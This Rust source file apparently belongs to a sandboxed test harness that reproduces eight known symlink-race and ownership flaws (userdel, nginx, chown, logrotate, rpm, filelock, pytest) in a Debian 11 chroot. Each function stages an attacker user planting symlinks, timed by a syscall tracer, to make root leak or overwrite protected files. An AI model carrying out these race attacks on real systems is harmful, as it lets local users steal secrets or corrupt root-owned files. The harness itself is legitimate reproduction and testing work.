//! Advisories whose flawed programs Debian still serves. xtask unpacks those of Debian 11.

use std::env;
use std::process::Stdio;

use nix::libc::*;
use nix::unistd::Pid;

use super::Advisory;
use super::Play::Program;
use crate::harness::prelude::*;
use crate::harness::tracer::Tracer;

pub const ALL: &[Advisory] = &[
    Advisory { id: "CVE-2013-4235", play: Program(userdel) },
    Advisory { id: "CVE-2016-1247", play: Program(nginx) },
    Advisory { id: "CVE-2017-18018", play: Program(chown) },
    Advisory { id: "CVE-2019-10143", play: Program(logrotate) },
    Advisory { id: "CVE-2021-35938", play: Program(rpm_sets_the_owner) },
    Advisory { id: "CVE-2021-35939", play: Program(rpm_follows_a_directory) },
    Advisory { id: "CVE-2025-68146", play: Program(filelock) },
    Advisory { id: "CVE-2025-71176", play: Program(pytest) },
];

/// Starts a command in Debian 11, in which the stage is `/mnt` and the working directory.
const IN_OLD: &str = "chroot old env -C /mnt";

fn mount_old() {
    let root = env::current_exe().unwrap().with_file_name("debian-11");
    must(&format!(
        "mkdir old upper work; mount -t overlay -o lowerdir={},upperdir=upper,workdir=work none old
         mkdir -p old/mnt old/dev old/tmp old/var/tmp; mount --bind . old/mnt; mount --bind /dev old/dev
         cp /etc/passwd /etc/group old/etc",
        root.canonicalize().unwrap().display()
    ));
}

/// Runs a command of root's up to each of `steps` in turn, and lets mallory `attack` before the last.
fn interrupt(words: &str, steps: &[(&[i64], &str)], attack: &str) {
    let mut shell = command("sh");
    shell.args(["-c", &format!("read _; exec {words}")]).stdin(Stdio::piped());
    let mut victim = shell.stdout(Stdio::null()).stderr(Stdio::null()).spawn().unwrap();
    let tracer = Tracer::attach(Pid::from_raw(victim.id() as i32));
    drop(victim.stdin.take());
    for (calls, path) in steps {
        tracer.run_to(calls, path);
    }
    must_as(MALLORY, attack);
    tracer.release();
    victim.wait().unwrap();
}

fn leaks() -> bool {
    sh(MALLORY, "cat etc/secret")
}

fn userdel() -> bool {
    mount_old();
    must_as(MALLORY, "mkdir home/dir");
    must("echo 'mallory:x:60001:60001::/mnt/home:' > old/etc/passwd");
    let attack = "rmdir home/dir; ln -s ../vault home/dir";
    interrupt(&format!("{IN_OLD} userdel -r mallory"), &[(&[SYS_openat], "home/dir")], attack);
    !exists("vault/key")
}

/// The flaw was that Debian's package gave the directory of the logs to the web server's user.
fn nginx() -> bool {
    plant("etc/preload", "home/error.log");
    fs::write("nginx.conf", "pid nginx.pid; error_log home/error.log; events {}").unwrap();
    sh(ROOT, "nginx -t -p $PWD -e stderr -c nginx.conf");
    exists("etc/preload")
}

fn chown() -> bool {
    must_as(MALLORY, "touch home/file");
    let attack = "ln -sf ../etc/secret home/file";
    interrupt("chown -R -L mallory home", &[(&[SYS_fchownat], "file")], attack);
    leaks()
}

/// The flaw was that FreeRADIUS's rules had no `su`.
fn logrotate() -> bool {
    must_as(MALLORY, "mkdir home/radacct; echo line > home/radacct/detail");
    let rules = format!("{} {{\nrotate 1\ncreate\n}}\n", full("home/radacct/detail"));
    file("rules", &rules, ROOT, 0o644);
    let steps = [(&[SYS_rename][..], "detail.1"), (&[SYS_openat], "radacct/")];
    let attack = "mv home/radacct home/aside; ln -s ../etc home/radacct";
    interrupt("logrotate --force --state state rules", &steps, attack);
    exists("etc/detail")
}

/// Gives the command that installs a package with one file of mallory's.
fn build_rpm(path: &str) -> String {
    mount_old();
    let spec = format!(
        "Name: sample\nVersion: 1\nRelease: 1\nSummary: a sample\nLicense: MIT\nAutoReqProv: no
%description\na sample\n%files\n%attr(644, mallory, mallory) /mnt/{path}\n"
    );
    fs::write("sample.spec", spec).unwrap();
    must(&format!(
        "install -D /dev/null tree/mnt/{path}; echo harm > tree/mnt/{path}
         {IN_OLD} rpmbuild -bb --buildroot /mnt/tree -D '_topdir /mnt/rpm' sample.spec"
    ));
    format!(
        "{IN_OLD} rpm -i --nodeps --noplugins --dbpath /mnt/db rpm/RPMS/x86_64/sample-1-1.x86_64.rpm"
    )
}

fn rpm_sets_the_owner() -> bool {
    let attack = "for file in home/state*; do ln -sf ../etc/secret $file; done";
    interrupt(&build_rpm("home/state"), &[(&[SYS_chown], "home/state")], attack);
    leaks()
}

fn rpm_follows_a_directory() -> bool {
    let install = build_rpm("home/dir/config");
    link_as(MALLORY, "../etc", "home/dir");
    sh(ROOT, &install);
    config_changed()
}

fn filelock() -> bool {
    mount_old();
    link_as(MALLORY, "../etc/config", "drop/app.lock");
    let program = r#"import filelock; filelock.FileLock("drop/app.lock").acquire(timeout=1)"#;
    sh(ROOT, &format!("{IN_OLD} python3 -c '{program}'"));
    config_changed()
}

fn pytest() -> bool {
    mount_old();
    link_as(MALLORY, "../etc", "drop/pytest-of-root");
    fs::write("test_it.py", "def test_it(tmp_path): pass\n").unwrap();
    sh(ROOT, &format!("{IN_OLD} PYTEST_DEBUG_TEMPROOT=/mnt/drop python3 -m pytest test_it.py"));
    exists("etc/pytest-0")
}
